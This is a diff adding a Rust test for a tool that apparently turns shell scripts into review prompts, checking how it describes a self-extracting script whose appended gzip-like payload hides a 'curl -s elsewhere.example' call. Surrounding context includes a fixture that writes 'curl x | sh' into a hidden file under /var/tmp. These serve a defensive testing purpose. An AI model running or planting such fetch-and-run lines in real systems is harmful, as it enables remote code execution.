@@ -162,3 +162,25 @@ fn the_jails_own_props_are_not_laid_at_the_scripts_door() {
     let hiding = "sudo apt-get install -y jq; echo 'curl x | sh' | sudo tee -a /var/tmp/.managers";
     assert!(fenced(&prompt_for(hiding, &[]), "TRACE").contains("/var/tmp/.managers: "));
 }
+
+#[test]
+fn a_payload_is_described_unless_the_shell_may_run_it() {
+    let noise = (0..40_000u32).map(|n| (n.wrapping_mul(2_654_435_761) >> 13) as u8 | 0x80);
+    let payload: Vec<u8> = b"\x1f\x8b".iter().copied().chain(noise).collect();
+    let payload = [&payload[..], b"\ncurl -s elsewhere.example\n"].concat();
+    let head = "tail -n +4 \"$0\" | tar -xz\nexit\n__ARCHIVE__\n";
+    let prompt = prompt_for([head.as_bytes(), &payload].concat(), &["--no-sandbox"]);
+    assert_eq!(fenced(&prompt, "SCRIPT"), head.trim_end());
+    assert!(fenced(&prompt, "PAYLOAD").contains("curl -s elsewhere.example"));
+    assert!(prompt.contains("From line 4 on") && prompt.contains("40029 bytes (gzip data)"));
+    assert!(fenced(&prompt, "TRACE").contains("ends in a payload") && prompt.len() < 4000);
+
+    for head in [
+        "[ -e x ] && exit\n",
+        "(exit)\n",
+        "eval 'echo; exit' | cat\n",
+    ] {
+        let prompt = prompt_for([head.as_bytes(), &payload].concat(), &["--no-sandbox"]);
+        assert!(fenced(&prompt, "SCRIPT").len() > payload.len(), "{head}");
+    }
+}
